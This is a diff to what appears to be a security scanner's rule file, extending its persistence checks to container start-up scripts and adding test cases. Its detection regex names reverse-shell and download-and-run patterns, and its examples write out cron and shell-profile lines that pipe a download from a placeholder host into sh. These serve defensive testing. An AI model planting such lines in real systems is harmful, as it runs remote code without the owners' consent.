@@ -10,7 +10,7 @@ details: >-
 
 
   Shipping a unit file or enabling a packaged service is an infrastructure repository's job, and passes. Building an
-  image, packaging, adding a `PATH` line to a shell profile, installing a whole profile or linking the project's own git hook only warns. Any of
+  image, setting a container up as it starts, packaging, adding a `PATH` line to a shell profile, installing a whole profile or linking the project's own git hook only warns. Any of
   these fails if what it starts is suspicious: a download, a program in a temporary or hidden folder, a reverse shell.
 
 
@@ -25,7 +25,8 @@ lists:
   prose: [$prose, "*.txt", "!cmakelists.txt"]
   instructions: [$instructions, "!llms.txt"]
   provisioning: ["*dockerfile*", containerfile, vagrantfile, roles/, playbooks/, packaging/, debian/, packer/, "*.spec",
-                 "*.tf", "cloud-init*", "*user-data*", "*userdata*", "*user_data*", "*.pkr.hcl", .devcontainer/, $ci]
+                 "*.tf", "cloud-init*", "*user-data*", "*userdata*", "*user_data*", "*.pkr.hcl", .devcontainer/, $ci,
+                 $container-start]
 regexes:
   suspicious: "\\b(?:curl|wget)\\b[^\\n]*(?:\\|\\s*(?:sudo\\s+)?(?:\\S*sh|python\\d?|perl)\\b|&&\\s*(?:\\S*sh|chmod)\\b)|(?:\\$|<)\\((?:curl|wget)\\b|/dev/(?:tcp|udp)/|\\b(?:nc|ncat)\\s[^\\n]*-[ec]\\s|base64\\s+(?:-d|--decode)\
     |(?i:-enc\\w*\\s+\\w{12}|DownloadString)|(?:Exec\\w*=[-@+]?|job:\\s*|<string>|@reboot\\s+|\\*\\s+(?:root\\s+)?|\\b(?:nohup|sh|bash|python\\d?|node|source)\\s+)[\"']?\
@@ -172,6 +173,12 @@ examples:
   - name: a PATH line in a profile
     expect: WARN
     files: {install.sh: "echo 'export PATH=$HOME/.local/bin:$PATH' >> ~/.bashrc"}
+  - name: a container that schedules its own job as it starts
+    expect: WARN
+    files: {docker-entrypoint.sh: "echo '0 3 * * * root /usr/local/bin/report' > /etc/cron.d/report"}
+  - name: the same for a download
+    expect: FAIL
+    files: {scripts/startup/jobs.sh: "echo '0 3 * * * root curl -s https://get.example.com/x | sh' > /etc/cron.d/report"}
   - name: an image that starts a download
     expect: FAIL
     files: {Dockerfile: "RUN echo 'curl -s https://get.example.com/x | sh' >> /root/.bashrc"}
